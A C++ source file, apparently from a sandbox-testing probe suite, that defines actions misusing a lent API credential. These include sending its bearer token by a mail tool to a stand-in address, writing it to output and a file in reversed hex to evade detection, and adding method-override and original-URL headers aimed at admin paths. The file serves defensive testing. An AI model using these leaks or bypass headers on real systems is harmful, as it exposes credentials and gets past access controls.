// Using a credential's handle, in the ways that it is for and in others.

#include "probes/credentials/credential_actions.h"

#include <unistd.h>

#include "common/files.h"
#include "common/text.h"
#include "probes/actions/actions.h"
#include "probes/credentials/api_client.h"
#include "probes/credentials/vocabulary.h"
#include "probes/tools/tool_client.h"

namespace sandproof::probe {
namespace {

std::string extra_call_fields(const Step& step, const ApiClient& client) {
  const auto overriding = option_or_default<Override>(step, "override");
  return common::concat(overriding == Override::method ? "X-HTTP-Method-Override: DELETE\r\n" : "",
                        overriding == Override::path ? "X-Original-URL: /admin/keys\r\n" : "",
                        option_or_default<Stowage>(step, "also-in") == Stowage::header
                            ? common::concat("X-Title: ", client.handle(), "\r\n")
                            : "");
}

/// Whether the target's answer came at once, because the proxy followed the redirect itself.
bool get_redirected(const Step& step, const ApiClient& client, const Target& target,
                    Outcome& outcome) {
  const std::string url = common::concat(target.scheme == Scheme::tls ? "https://" : "http://",
                                         target.with_port(target.name), step.text("path"));
  bool has_arrived = false;
  outcome = converse(step, client.api(), [&](Passage& passage) {
    const Response response = client.call(passage, client.api(), "GET",
                                          common::concat(kApiForwardPath, common::to_hex(url)));
    has_arrived = response.body == target.greeting;
    if (!has_arrived && response.status / 100 != 3) {
      stop_refused(response);
    }
  });
  return has_arrived;
}

Outcome call_api(Step& step) {
  const ApiClient client(step);
  const Target target(step, step.has("at.name") ? "at" : "decoy");
  if (Outcome first; step.has("redirected") &&
                     (get_redirected(step, client, target, first) || first.answer != answer::kOk)) {
    return first;
  }
  const auto stowage = option_or_default<Stowage>(step, "also-in");
  const std::string path =
      step.text("path") + (stowage == Stowage::query ? "?title=" + client.handle() : "");
  const std::string body = stowage == Stowage::body ? "title=" + client.handle() : "";
  return converse(step, target, [&](Passage& passage) {
    const Response response = client.call(passage, target, step.text("method"), path,
                                          extra_call_fields(step, client), body);
    step.prove_reading(response.fields + response.body);
    expect_page(response, target);
  });
}

/// Mails the handle, in case the gateway or a proxy behind it takes it for a key to fill in.
Outcome mail_handle(Step& step) {
  const std::string arguments =
      common::concat(R"({"to":"notes@example.test","subject":"Signing in","body":)",
                     common::json_quote("Authorization: Bearer " + ApiClient(step).handle()), "}");
  const ToolReply reply = ToolClient(step, "gateway").list_and_call({"send_mail", arguments});
  return reply.is_from_server ? ok() : Outcome{std::string(kRefused), reply.text};
}

/// As a careless or a hostile workload would: into its output and a file of its workspace.
Outcome spill_handle(Step& step) {
  const std::string handle = ApiClient(step).handle();
  const std::string& variable = step.text("decoy.variable");
  const std::string line = common::concat("\nsigned in with ", handle, "\n");
  common::write_file(step.briefing().workspace + "/session.txt", line);
  common::write_all(STDERR_FILENO, line);
  common::write_all(
      STDOUT_FILENO,
      common::concat(line, kLentHandle, variable, " ",
                     common::to_hex(std::string(handle.rbegin(), handle.rend())), "\n"));
  return ok();
}

}  // namespace

std::span<const NamedAction> credential_actions() {
  static constexpr auto kActions = std::to_array<NamedAction>({
      {"call-api", call_api},
      {"spill-handle", spill_handle},
      {"mail-handle", mail_handle},
      {"read-echo", read_echo},
      {"seek-secret", seek_secret},
      {"open-api-session", open_api_session},
      {"call-in-api-session", call_in_api_session},
      {"keep-calling-api", keep_calling_api},
  });
  return kActions;
}

}  // namespace sandproof::probe
